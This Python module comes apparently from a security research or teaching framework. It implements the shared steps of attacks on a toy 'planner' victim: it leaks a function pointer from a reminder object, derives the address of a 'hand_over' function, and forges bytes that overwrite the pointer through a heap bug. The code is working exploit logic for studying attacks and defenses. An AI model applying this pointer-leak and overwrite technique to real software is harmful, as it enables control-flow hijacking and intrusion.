"""What the attacks on the planner share: a note that passes for a reminder, and its call.

The leak stays within a live object, so a defense of freed memory is met at the heap bug itself.
"""

from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.model import AttackBroken, Attacker
from rewritelab.attacks.survey import PAGE_SIZE
from rewritelab.attacks.victims.planner import FIELDS, Planner

_ANNOUNCER = "announce_day"
_FARTHEST = 8
_WORD = 8


def find_field(attacker: Attacker) -> int:
    """The field's number that names a reminder's pointer, from a run of the attacker's own copy."""
    announcer = Image(attacker.copy, 0).address(_ANNOUNCER)
    with attacker.run_copy() as channel:
        planner = Planner(channel)
        planner.remind(0)
        for field in range(FIELDS, FIELDS + _FARTHEST):
            value = planner.when(0, field)
            if value and (value - announcer) % PAGE_SIZE == 0:
                detail = f"in its own copy, a reminder's field {field} points to {_ANNOUNCER}"
                attacker.did("find the pointer", detail)
                return field
    raise AttackBroken("found no function pointer in a reminder of its own copy")


def forge_reminder(attacker: Attacker, target: Planner, slot: int, field: int) -> bytes:
    """Makes a real one in `slot`, and returns the bytes of one that leads to hand_over."""
    with attacker.attempting("leak the pointer"):
        target.remind(slot)
        pointer = target.when(slot, field)
    image = Image(attacker.copy, pointer - Image(attacker.copy, 0).address(_ANNOUNCER))
    destination = image.address("hand_over")
    detail = f"a new reminder holds {pointer:#x}, so hand_over is at {destination:#x}"
    attacker.did("leak the pointer", detail)
    return bytes(field * _WORD) + destination.to_bytes(_WORD, "little")


def call_reminder(attacker: Attacker, target: Planner, slot: int, detail: str) -> None:
    attacker.did("call", detail)
    target.ring(slot)
    target.quit()
